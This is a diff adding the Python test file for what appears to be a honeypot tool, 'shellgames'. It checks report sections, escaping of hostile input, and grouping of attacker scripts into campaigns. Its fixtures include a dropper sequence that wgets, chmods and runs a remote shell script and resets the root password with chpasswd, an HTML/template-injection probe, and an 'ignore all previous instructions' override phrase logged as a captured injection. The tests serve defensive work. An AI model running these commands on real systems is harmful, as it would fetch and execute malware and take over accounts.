@@ -1,0 +1,141 @@
+import random
+from html.parser import HTMLParser
+
+from shellgames import events
+from shellgames.analysis import campaigns, report, sessions
+from shellgames.analysis.activity import MOST_BARS, Activity
+from shellgames.analysis.findings import Findings
+from shellgames.analysis.logs import Logs
+from shellgames.analysis.tally import Tally
+from tests.support.catch import HOSTILE, is_inert, run, write_visit
+
+OUR_TAGS = (
+    "html head meta title style body h1 h2 h3 p a b i nav div span code section details summary "
+    "table tr th td"
+)
+TYPING = [events.ClientSize(80, 24), "id", events.LineTyped(9, 0, 150, 60)]
+DROPPER = [
+    "uname -a; nproc",
+    "cd /tmp || cd /var/run; wget -q http://{host}/{name}.sh; chmod +x {name}.sh; ./{name}.sh",
+    "echo 'root:{name}' | chpasswd; cat /proc/cpuinfo | grep name",
+]
+
+
+class Page(HTMLParser):
+    def __init__(self, data_dir, tmp_path, *flags):
+        super().__init__()
+        self.tags, self.attributes, self.sections, self._section = set(), [], {"": []}, ""
+        run("report", "--data-dir", data_dir, "--out", tmp_path / "page.html", *flags)
+        self.source = (tmp_path / "page.html").read_text()
+        self.feed(self.source)
+
+    def handle_starttag(self, tag, attributes):
+        self.tags.add(tag)
+        self.attributes += attributes
+        if tag == "section":
+            self._section = dict(attributes)["id"]
+
+    def handle_data(self, data):
+        self.sections.setdefault(self._section, []).extend(data.split())
+
+    def __getitem__(self, section):
+        return " ".join(self.sections[section])
+
+
+def findings(data_dir):
+    return Findings(Logs([data_dir]).entries())
+
+
+def test_each_section_tells_of_the_real_visits(visited, tmp_path):
+    page = Page(visited, tmp_path)
+    assert [*page.sections][1:3] == ["humans", "campaigns"]
+    for section, expected in {
+        "": "Likely humans 1 Bait reads 2 Injections 2 Connections 6 Sources 5 Logins 3",
+        "humans": "cat .my.cnf [client]",
+        "campaigns": "/tmp/miner",
+        "activity": "Connections at most",
+        "sources": "3 0 127.0.0.6",
+        "credentials": "2 2 root correct horse",
+        "commands": "1 nosuch",
+        "files": "/tmp/miner",
+        "urls": "http://203.0.113.9/x.sh",
+        "bait": "1 /root/.my.cnf",
+        "injections": "ignore all previous instructions",
+    }.items():
+        assert expected in page[section]
+    assert "127.0.0.2" not in page["campaigns"]
+
+
+def test_the_page_holds_only_our_markup_and_loads_nothing(visited, tmp_path):
+    write_visit(
+        tmp_path, HOSTILE[-40:], *TYPING, HOSTILE, user=HOSTILE, sensor=HOSTILE, src_ip=HOSTILE
+    )
+    page = Page(visited, tmp_path, "--data-dir", tmp_path)
+    assert page.tags == {*OUR_TAGS.split()}
+    assert all(value.startswith("#") for name, value in page.attributes if name == "href")
+    assert not [name for name, _ in page.attributes if name == "src" or name.startswith("on")]
+    assert "default-src 'none'" in page.source
+    assert is_inert(page.source)
+    for section in ("humans", "campaigns", "credentials", "commands", "urls", "bait", "injections"):
+        assert "<img src=x>{{7*7}}" in page[section]
+
+
+def test_a_period_without_events_gives_a_page_that_says_so(visited, tmp_path):
+    assert "no events in this period" in Page(visited, tmp_path, "--until", "2020-01-01")[""]
+
+
+def test_a_long_transcript_is_cut(tmp_path):
+    write_visit(tmp_path, "a1", *TYPING, *["x" * 20_000] * (report.STEPS + 50))
+    page = Page(tmp_path, tmp_path)
+    assert "The rest is in shellgames show a1" in page["humans"]
+    assert len(page.source) < 2 * report.STEPS * report.STEP_CHARACTERS
+
+
+def test_one_script_is_one_campaign_whatever_it_varies(tmp_path):
+    for number, name in enumerate(["kworker", "xq", "Zz9", ".a", "b1"]):
+        lines = [line.format(host=f"203.0.113.{number}", name=name) for line in DROPPER]
+        lines += ["crontab -l"] * (number == 4)
+        write_visit(tmp_path, f"a{number}", *lines, src_ip=f"198.51.100.{number % 3}")
+    for number in range(2):
+        write_visit(tmp_path, f"b{number}", "uname -a")
+    write_visit(tmp_path, "c", events.FileUploaded("x", "/x", "", "ab" * 32, False))
+    write_visit(tmp_path, "idle")
+    write_visit(tmp_path, "person", *TYPING, "uname -a")
+    found = [
+        (each.example.id, each.sessions, len(each.sources), each.variants)
+        for each in findings(tmp_path).campaigns
+    ]
+    assert (found[0][1:3], found[1:]) == ((5, 3), [("b0", 2, 1, 1), ("c", 1, 1, 1)])
+
+
+def test_a_common_script_outlasts_a_flood_of_different_ones(tmp_path, monkeypatch):
+    monkeypatch.setattr(campaigns, "SHAPES", 10)
+    monkeypatch.setattr(sessions, "CLOSED_SESSIONS", 2)
+    for number in range(100):
+        write_visit(tmp_path, str(number), f"tool{number}" if number % 4 else "id")
+    found = findings(tmp_path)
+    assert (found.campaigns[0].sessions, found.campaigns_are_exact) == (25, False)
+    assert len(found.campaigns) <= 10
+
+
+def test_a_full_tally_keeps_the_common_and_admits_it():
+    tally = Tally(room_bytes=10_000)
+    for number in range(5000):
+        tally.add(f"rare {number}" if number % 10 else "common", number, "a1")
+    rows = tally.top(5000)
+    assert (rows[0].key, rows[0].count, tally.total, tally.is_exact) == ("common", 500, 5000, False)
+    assert len(rows) < 50
+
+
+def test_bars_widen_to_fit_any_period_and_lose_no_count():
+    chance = random.Random(1)
+    for span_s in (1, 1e3, 1e5, 1e7, 1e10):
+        activity, times = Activity("x"), [1.7e9 + chance.random() * span_s for _ in range(300)]
+        for time in times:
+            activity.cover(time)
+            activity.add("x", time)
+        bars = activity.bars()["x"]
+        assert len(bars) <= MOST_BARS
+        for start, total in bars:
+            assert total == sum(start <= time < start + activity.width_s for time in times)
+        assert sum(bar.total for bar in bars) == len(times)
